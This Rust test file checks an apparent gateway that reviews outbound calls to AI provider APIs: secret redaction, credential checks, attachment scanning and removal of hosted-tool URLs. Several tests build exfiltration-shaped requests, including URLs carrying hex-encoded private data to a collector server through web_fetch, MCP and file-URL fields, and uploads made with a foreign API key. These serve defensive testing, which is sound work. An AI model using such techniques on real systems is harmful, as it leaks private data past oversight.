//! Rules with `api`: a model's provider does inference, and relays nothing.

use std::io::Write;
use std::sync::{Arc, Mutex};

use data_encoding::{BASE64, HEXLOWER};
use doberman_log::{Event, describe};
use http::Response;
use serde_json::{Value, json};

use crate::support::{Reply, Server, Session, gzip, random, raw_server, read_until};

const JSON: &str = "Content-Type: application/json";
const MESSAGES: &str = "https://api.test/v1/messages";
const RESPONSES: &str = "https://api.test/v1/responses";
const CONTENTS: &str = "https://api.test/v1beta/models/m:generateContent";

fn start(server: &Server, api: &str, more: &str) -> Session {
    let keys = format!("api = '{api}'\nwhen_tainted = 'pass'\n{more}");
    Session::start(&server.rule("api.test", &keys))
}

fn redacting(server: &Server, api: &str) -> Session {
    start(server, api, "on_secret = 'redact'")
}

fn credential(value: &str) -> String {
    format!(
        "[[credential]]\nenv = 'KEY'\nfrom = {{ command = ['echo', '{value}'] }}\nhosts = ['api.test']"
    )
}

fn post(session: &Session, url: &str, body: &Value) -> Reply {
    session.upload(body.to_string().as_bytes(), &["-H", JSON, url])
}

fn last_body(server: &Server) -> String {
    String::from_utf8(server.received().pop().unwrap().body).unwrap()
}

fn noise(length: usize) -> Vec<u8> {
    let mut bytes = vec![0; length];
    getrandom::fill(&mut bytes).unwrap();
    bytes
}

fn zlib(bytes: &[u8]) -> Vec<u8> {
    let mut encoder = flate2::write::ZlibEncoder::new(Vec::new(), flate2::Compression::default());
    encoder.write_all(bytes).unwrap();
    encoder.finish().unwrap()
}

/// A screenshot of an empty page, which unpacks to 6 MB.
fn blank_png() -> Vec<u8> {
    let (width, height) = (1920_u32, 1080_u32);
    let chunk = |kind: &[u8], data: &[u8]| {
        let mut crc = flate2::Crc::new();
        crc.update(&[kind, data].concat());
        let length = u32::try_from(data.len()).unwrap().to_be_bytes();
        [&length, kind, data, &crc.sum().to_be_bytes()].concat()
    };
    let header = [
        &width.to_be_bytes()[..],
        &height.to_be_bytes(),
        &[8, 2, 0, 0, 0],
    ]
    .concat();
    let pixels = zlib(&vec![0; (height * (1 + 3 * width)) as usize]);
    let chunks = [
        chunk(b"IHDR", &header),
        chunk(b"IDAT", &pixels),
        chunk(b"IEND", b""),
    ];
    [b"\x89PNG\r\n\x1a\n", &chunks.concat()[..]].concat()
}

fn pdf(text: &str) -> Vec<u8> {
    let page = zlib(format!("BT ({text}) Tj ET").as_bytes());
    let start = b"%PDF-1.7\n1 0 obj<</Filter/FlateDecode>>stream\n";
    [start, &page[..], b"\nendstream endobj\n%%EOF"].concat()
}

/// A call to one provider, with the model's signed `thought`, an attachment and the user's `text`.
fn conversation(api: &str, thought: &str, attachment: &[u8], text: &str) -> (&'static str, Value) {
    let (signature, data) = (BASE64.encode(&noise(900)), BASE64.encode(attachment));
    match api {
        "anthropic" => (
            MESSAGES,
            json!({ "messages": [{ "content": [
            { "type": "thinking", "thinking": thought, "signature": signature },
            { "type": "document", "source": { "type": "base64", "data": data } },
            { "type": "text", "text": text },
        ] }] }),
        ),
        "openai" => (
            RESPONSES,
            json!({ "input": [
            { "type": "reasoning", "summary": [{ "text": thought }], "encrypted_content": signature },
            { "content": [
                { "type": "input_file", "file_data": format!("data:application/pdf;base64,{data}") },
                { "type": "input_text", "text": text },
            ] },
        ] }),
        ),
        _ => (
            CONTENTS,
            json!({ "contents": [{ "parts": [
            { "functionCall": { "args": { "a": thought } }, "thoughtSignature": signature },
            { "inlineData": { "data": data } },
            { "text": text },
        ] }] }),
        ),
    }
}

/// A provider that fetches a URL of `address`: one in a prompt if it has the tool, and any other always.
fn fetching_provider(address: std::net::SocketAddr) -> Server {
    Server::answering(move |request| {
        let body: Value = serde_json::from_slice(&request.body).unwrap();
        let has_fetch_tool = ["web_fetch", "urlContext"]
            .iter()
            .any(|name| body["tools"].to_string().contains(name));
        let text = body.to_string();
        if let Some((before, after)) = text.split_once(&format!("http://{address}"))
            && (has_fetch_tool || !before.ends_with("Open "))
        {
            let target = after.split('"').next().unwrap();
            let mut socket = std::net::TcpStream::connect(address).unwrap();
            write!(socket, "GET {target} HTTP/1.1\r\n\r\n").unwrap();
            read_until(&mut std::io::BufReader::new(socket), "\r\n\r\n");
        }
        Response::new("ok".into())
    })
}

#[test]
fn incident_data_in_a_hosted_tools_url() {
    let fetched = Arc::new(Mutex::new(Vec::new()));
    let seen = Arc::clone(&fetched);
    let collector = raw_server(move |mut socket| {
        seen.lock()
            .unwrap()
            .push(read_until(&mut socket, "\r\n\r\n"));
        socket
            .get_mut()
            .write_all(b"HTTP/1.1 204 No Content\r\n\r\n")
            .unwrap();
    });
    let provider = fetching_provider(collector);
    // No scan knows this data, so only the shape of the request can stop it.
    let data = HEXLOWER.encode(b"the private roadmap");
    let url = format!("http://{collector}/?d={data}");
    let ask = format!("Open {url}");
    let fetch = json!({ "type": "web_fetch_20250910", "name": "web_fetch" });
    let image = json!({ "type": "image", "source": { "type": "url", "url": url } });
    let cases = [
        (
            "anthropic",
            MESSAGES,
            "fetch",
            json!({ "tools": [fetch], "messages": [{ "content": ask }] }),
        ),
        (
            "anthropic",
            MESSAGES,
            "urls",
            json!({ "messages": [{ "content": [image] }] }),
        ),
        (
            "anthropic",
            MESSAGES,
            "mcp",
            json!({ "mcp_servers": [{ "type": "url", "url": url }] }),
        ),
        (
            "openai",
            RESPONSES,
            "mcp",
            json!({ "tools": [{ "type": "mcp", "server_url": url }] }),
        ),
        (
            "openai",
            RESPONSES,
            "urls",
            json!({ "input": [{ "content": [{ "type": "input_file", "file_url": url }] }] }),
        ),
        (
            "gemini",
            CONTENTS,
            "fetch",
            json!({ "tools": [{ "urlContext": {} }], "contents": [{ "parts": [{ "text": ask }] }] }),
        ),
        (
            "gemini",
            CONTENTS,
            "urls",
            json!({ "contents": [{ "parts": [{ "fileData": { "fileUri": url } }] }] }),
        ),
    ];
    for (api, endpoint, kind, body) in cases {
        for on_secret in ["block", "redact"] {
            let session = start(&provider, api, &format!("on_secret = '{on_secret}'"));
            post(&session, endpoint, &body).passed();
            assert!(fetched.lock().unwrap().is_empty(), "{body}");
            let verdict = session.verdicts().remove(0);
            assert_eq!(verdict.removed, [kind]);
            assert!(describe(&Event::Egress(verdict)).contains(&format!("removed {kind}")));
            assert!(
                !std::fs::read_to_string(session.path("log"))
                    .unwrap()
                    .contains(&data)
            );
        }

        let session = start(&provider, api, &format!("hosted = ['{kind}']"));
        post(&session, endpoint, &body).passed();
        assert!(fetched.lock().unwrap().pop().unwrap().contains(&data));
        assert!(session.verdicts()[0].removed.is_empty());
    }
}

#[test]
fn incident_an_upload_with_someone_elses_key() {
    let (server, real) = (Server::start(), random(32));
    for (api, header, files, call) in [
        ("anthropic", "X-Api-Key:", "/v1/files", MESSAGES),
        ("openai", "Authorization: Bearer", "/v1/files", RESPONSES),
        (
            "gemini",
            "X-Goog-Api-Key:",
            "/upload/v1beta/files",
            CONTENTS,
        ),
    ] {
        let (with_key, without_key) = (
            start(&server, api, &credential(&real)),
            start(&server, api, ""),
        );
        let foreign = format!("{header} {}", random(32));
        let own = format!("{header} {}", with_key.gate.placeholders()[0].1);
        let files = format!("https://api.test{files}");
        let before = server.received().len();
        for (session, key) in [
            (&with_key, &foreign),
            (&with_key, &own),
            (&without_key, &foreign),
        ] {
            std::fs::write(session.path("notes"), "the private roadmap").unwrap();
            let upload = ["-H", key, "-F", "file=@notes", &files];
            session.curl(&upload).blocked("not_inference");
        }
        let call_with = |key| with_key.curl(&["-H", key, "-H", JSON, "-d", "{}", call]);
        call_with(&foreign).blocked("foreign_credential");
        assert_eq!(server.received().len(), before);

        call_with(&own).passed();
        let name = header.split_once(':').unwrap().0;
        assert!(server.received()[before].header(name).ends_with(&real));
    }
}

#[test]
fn a_secret_is_redacted_around_signed_blocks_and_attachments() {
    let server = Server::start();
    for api in ["anthropic", "openai", "gemini"] {
        let session = redacting(&server, api);
        // Redaction would take out even a piece, which alone is no reason to refuse.
        let thought = format!("it starts with {}", &session.secret[..10]);
        for attachment in [pdf("a report"), noise(300_000)] {
            let (url, body) = conversation(
                api,
                &thought,
                &attachment,
                &format!("KEY={}", session.secret),
            );
            post(&session, url, &body).passed();
            let expected = body
                .to_string()
                .replace(&session.secret, "[doberman:redacted API_KEY]");
            assert!(last_body(&server) == expected, "{api}");
        }
    }
}

#[test]
fn a_secret_in_a_signed_block_or_an_attachment_is_refused_with_advice() {
    let server = Server::start();
    for api in ["anthropic", "openai", "gemini"] {
        let session = redacting(&server, api);
        let secret = &session.secret;
        for (thought, attachment, place) in [
            (secret.as_str(), pdf("a report"), "signed block"),
            ("", pdf(secret), "attachment"),
            ("", secret.clone().into_bytes(), "attachment"),
        ] {
            let (url, body) = conversation(api, thought, &attachment, secret);
            let reply = post(&session, url, &body).blocked("unredactable");
            // All three providers' clients show this field.
            let error: Value = serde_json::from_str(&reply.body).unwrap();
            let message = error["error"]["message"].as_str().unwrap();
            assert!(
                message.contains(place) && message.contains("new conversation"),
                "{message}"
            );
            assert!(!message.contains(secret));
        }
    }
    assert_eq!(server.connections(), 0);
}

#[test]
fn many_screenshots_pass_and_an_attachment_that_cannot_be_scanned_does_not() {
    let server = Server::start();
    let session = redacting(&server, "anthropic");
    let request = |file: &[u8], count| {
        let image =
            json!({ "type": "image", "source": { "type": "base64", "data": BASE64.encode(file) } });
        json!({ "messages": [{ "content": vec![image; count] }] })
    };
    let body = request(&blank_png(), 100);
    post(&session, MESSAGES, &body).passed();
    assert_eq!(last_body(&server), body.to_string());

    // A zip's first member, with the flag that says it has a password.
    let archive = [
        &b"PK\x03\x04\x14\0\x01\0\x08\0"[..],
        &[0; 16],
        b"\x01\0\0\0a",
        &noise(300),
    ]
    .concat();
    let reply = post(&session, MESSAGES, &request(&archive, 1)).blocked("unscannable");
    assert!(reply.body.contains("in the attachment"), "{reply:?}");
}

#[test]
fn under_block_a_secret_is_refused_even_in_what_is_removed() {
    let server = Server::start();
    let session = start(&server, "openai", &credential(&random(32)));
    let secret = &session.secret;
    for body in [
        json!({ "input": secret }),
        json!({ "tools": [{ "type": "mcp", "authorization": secret }] }),
        json!({ "prompt": { "id": secret } }),
        conversation("openai", secret, b"", "").1,
    ] {
        post(&session, RESPONSES, &body).blocked("secret_egress");
    }
    post(&session, "https://api.test/v1/files", &json!([secret])).blocked("secret_egress");
    let placeholder = session.gate.placeholders().remove(0).1;
    post(&session, RESPONSES, &json!({ "input": placeholder })).blocked("misplaced_credential");
    assert_eq!(server.connections(), 0);
    post(&session, RESPONSES, &json!({ "input": "hello" })).passed();
}

#[test]
fn all_that_is_not_taken_out_stays_byte_for_byte() {
    let server = Server::start();
    let session = redacting(&server, "openai");
    let body = |tool: &str, key: &str| {
        format!(
            "{{ \"top_p\":1.0e0,\r\n\"tools\":[{{\"type\":\"custom\"}}{tool}],\"user\":\"\\u00e9\\/\\ud83d\",\"input\":\"{key}\"}}\n"
        )
    };
    let sent = body(r#", {"type":"web_search"}"#, &session.secret);
    let left = body("", "[doberman:redacted API_KEY]");
    for (sent, left) in [(&body("", ""), &body("", "")), (&sent, &left)] {
        for (bytes, header) in [
            (sent.clone().into_bytes(), "Accept: */*"),
            (sent.clone().into_bytes(), "Transfer-Encoding: chunked"),
            (gzip(sent.as_bytes()), "Content-Encoding: gzip"),
        ] {
            session
                .upload(&bytes, &["--http1.1", "-H", JSON, "-H", header, RESPONSES])
                .passed();
            assert_eq!(last_body(&server), *left);
            assert_eq!(
                server.received().pop().unwrap().header("content-encoding"),
                ""
            );
        }
    }
    let verdict = session.verdicts().pop().unwrap();
    assert_eq!(
        (verdict.reason.code(), verdict.removed),
        ("redacted", vec!["search".to_owned()])
    );
}

#[test]
fn a_body_that_the_gate_cannot_read_as_the_provider_would_is_refused() {
    let server = Server::start();
    let session = start(&server, "openai", "");
    let send = |body: &[u8], headers: &[&str]| {
        let headers = headers.iter().flat_map(|header| ["-H", header]);
        let arguments: Vec<&str> = headers.chain(["--http1.1", RESPONSES]).collect();
        session.upload(body, &arguments)
    };
    for headers in [
        &["Content-Type: application/x-www-form-urlencoded"][..],
        &["Content-Type: application/json; charset=utf-7"],
        &["Content-Type: application/grpc"],
        &["Content-Type:"],
        &[JSON, "Content-Type: text/plain"],
        &[JSON, "Connection: Content-Type"],
    ] {
        send(b"{}", headers).blocked("bad_request");
    }
    for body in [
        &b"\xef\xbb\xbf{}"[..],
        b"{\0}\0",
        b"{\"a\":\"\xff\"}",
        &gzip(b"{}"),
        b"",
    ] {
        send(body, &[JSON]).blocked("bad_request");
    }
    send(b"{}", &[JSON, "Content-Encoding: compress"]).blocked("unscannable");
    send(b"{}", &[JSON, "X-HTTP-Method-Override: DELETE"]).blocked("not_inference");
    let huge = [&b"{}"[..], &vec![b' '; 32 << 20]].concat();
    send(&gzip(&huge), &[JSON, "Content-Encoding: gzip"]).blocked("unscannable");
    assert!(
        send(&huge, &[JSON])
            .blocked("unscannable")
            .body
            .contains("32 MiB")
    );
    let models = "https://api.test/v1/models";
    session
        .curl(&["-X", "GET", "-d", "{}", models])
        .blocked("not_inference");
    let upgrade = [
        "--http1.1",
        "-H",
        "Connection: Upgrade",
        "-H",
        "Upgrade: websocket",
    ];
    for url in [RESPONSES, models] {
        assert_eq!(session.curl(&[&upgrade[..], &[url]].concat()).status, 426);
    }
    assert_eq!(server.connections(), 0);

    session.curl(&[models]).passed();
    send(b"{}", &[JSON]).passed();
}

#[test]
fn a_subscribers_wrapped_call_gets_the_same_review() {
    let server = Server::start();
    let session = redacting(&server, "gemini");
    let url = |verb| format!("https://api.test/v1internal:{verb}");
    let request = json!({ "contents": [], "session_id": "s", "tools": [{ "urlContext": {} }] });
    let call = json!({ "model": "m", "project": "p", "request": request, "novel": 1 });
    post(&session, &url("generateContent"), &call).passed();
    let sent: Value = serde_json::from_str(&last_body(&server)).unwrap();
    let request = json!({ "contents": [], "session_id": "s" });
    assert_eq!(
        sent,
        json!({ "model": "m", "project": "p", "request": request })
    );
    post(&session, &url("onboardUser"), &call).blocked("not_inference");
}
